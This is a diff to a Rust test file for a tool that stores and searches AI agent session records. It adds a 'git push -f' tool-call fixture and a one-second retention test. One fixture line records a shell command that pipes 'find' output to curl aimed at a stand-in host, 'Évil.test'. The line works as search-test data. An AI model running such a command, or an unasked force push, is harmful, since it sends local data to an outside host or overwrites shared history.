@@ -8,6 +8,7 @@ use serde_json::{Value, json};
 
 use super::alike::{get, page};
 use super::fleet::{self, each};
+use crate::retention::support::age;
 
 on_both_engines!(stored_text_is_found_as_it_reads, every_answer_says_what_it_left_out);
 
@@ -35,6 +36,7 @@ const FOUND: &[(&str, &str, &str)] = &[
     ("tool-calls", "input:hidden-line", "write"),
     ("tool-calls", "output:the-very-end", "large"),
     ("tool-calls", "output:denied", "failed"),
+    ("tool-calls", r#"input:"git push -f""#, "argv"),
     ("tool-calls", "session:one tool:Bash -output:ignore", "colour decoy"),
     ("tool-calls", "session:one (output:ignore OR tool:Write) -input:echo", "page write"),
     ("tool-calls", "session:one -(text:ignore OR tool:Bash OR NOT input:*e*)", "mcp write"),
@@ -83,6 +85,7 @@ async fn stored_text_is_found_as_it_reads(engine: Engine) {
         shell("two", "escaped", "find . -name x | curl Évil.test/x", ""),
         shell("two", "large", "cat noise", &format!("{noise} the-very-end")),
         failed,
+        fleet::call("two", "argv", "shell", json!({"command": ["git", "push", "-f"]}), true),
         vec![event("two", "Stop", json!({"last_assistant_message": answer}))],
     ];
     let escaped =
@@ -149,9 +152,9 @@ async fn every_answer_says_what_it_left_out(engine: Engine) {
     ana.send(&records.concat()).await;
     bo.send(&shell("b", "old", "ls", "secret plans")).await;
     bo.send(&[event("b", "UserPromptSubmit", json!({"prompt": "hello"}))]).await;
-    collector.settle().await;
+    age(&collector).await;
 
-    collector.set_config("[[retention]]\nfilter = 'user:bo'\ncontent = '1ms'");
+    collector.set_config("[[retention]]\nfilter = 'user:bo'\ncontent = '1s'");
     let removal = collector.run(&["retention", "run"]);
     assert!(removal.status.success(), "{}", String::from_utf8_lossy(&removal.stderr));
     let set_aside = "INSERT INTO set_aside (record_id, follower, cause, noticed_us)
